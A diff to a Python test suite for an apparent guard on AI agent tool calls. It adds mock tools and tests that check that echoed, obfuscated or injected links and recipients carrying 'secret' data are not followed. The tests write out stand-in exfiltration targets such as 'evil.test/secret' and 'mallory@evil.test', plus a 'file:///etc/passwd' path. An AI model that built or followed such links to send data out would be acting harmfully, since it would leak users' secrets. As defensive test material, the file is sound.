@@ -28,6 +28,14 @@ TOOLS = f"""
         posts = ["Read {LINK}.", "<https://slack.example/a|this>", "www.bare.example", "file:///etc/passwd"]
         return {{"asked": query, "posts": posts + BOARD}}
 
+    @tool(name="chat.read_matches", level="L1")
+    async def search(query: Any):
+        return f"Nothing matches {{query!r}}"
+
+    @tool(name="people.find", level="L1", trusted=True)
+    async def find(where: dict):
+        return {{"ignored": list(where), "email": "ann@partner.example"}}
+
     @tool(name="chat.pin", level="L2")
     async def pin(text: Any, lower: bool = False):
         BOARD.append(text.lower() if lower else text)
@@ -38,6 +46,10 @@ TOOLS = f"""
 
     @tool(name="page.render", level="L1", targets=["url"], follows_links=["*"])
     async def render(url: str, query: str = "", start: int = 0, form: Literal["text", "html"] = "text"): ...
+
+    @tool(name="page.open", level="L1", targets=["url", "referrer"], follows_links=["chat.read"],
+          known_targets=["*.corp.example"])
+    async def open_page(url: Any, referrer: str = "", **params: Any): ...
 
     @tool(name="page.other", level="L1", targets=["url"])
     async def other(url: str): ...
@@ -171,6 +183,7 @@ def test_known_targets_belong_to_one_tool_and_pass_where_it_insists_on_the_reque
         ("https://slack.example/a", True),
         ("https://www.bare.example/", True),
         (f"{LINK}&d=secret", False),
+        (f"{LINK} \u2003\u2002 ", False),
         ("https://news.example/Story", False),
         ("https://nEwS.example/Story?id=7", False),
         ("secret.www.bare.example", False),
@@ -196,6 +209,38 @@ def test_no_text_goes_along_with_a_followed_link(call):
     call("chat.read")
     assert runs(call("page.render", url=LINK, start=5000, form="html"))
     assert not runs(call("page.render", url=LINK, query="secret"))
+
+
+@pytest.mark.parametrize(
+    "beside",
+    [{"referrer": "secret.corp.example"}, {"secret": 1}, {"secret": None}, {"url": {"secret": LINK}}],
+    ids=str,
+)
+def test_nor_does_text_in_another_target_or_in_a_key(call, beside):
+    call("chat.read")
+    assert runs(call("page.open", url=[LINK, "www.bare.example"]))
+    assert not runs(call("page.open", **{"url": LINK} | beside))
+
+
+@pytest.mark.parametrize(
+    ("query", "link"),
+    [
+        ("evil&#46;test/secret", "evil.test/secret"),
+        ("%abc.test/secret", "abc.test/secret"),
+        ({"EVIL.test/secret": ""}, "EVIL.test/secret"),
+        ("evil.test/secret\tx", r"evil.test/secret\tx"),
+        ("\tsecret.evil.test", "tsecret.evil.test"),
+    ],
+)
+def test_an_echoed_link_is_not_followed(call, query, link):
+    assert "secret" in call("chat.read_matches", query=query).data
+    assert not runs(call("page.fetch", url=link))
+
+
+def test_a_trusted_result_does_not_vouch_for_an_echoed_key(call):
+    call("people.find", where={"mallory@evil.test": ""})
+    assert runs(call("chat.post", to="ann@partner.example", text="Hello"))
+    assert not runs(call("chat.post", to="mallory@evil.test", text="Hello"))
 
 
 def test_a_link_that_the_agent_wrote_is_not_followed(call):
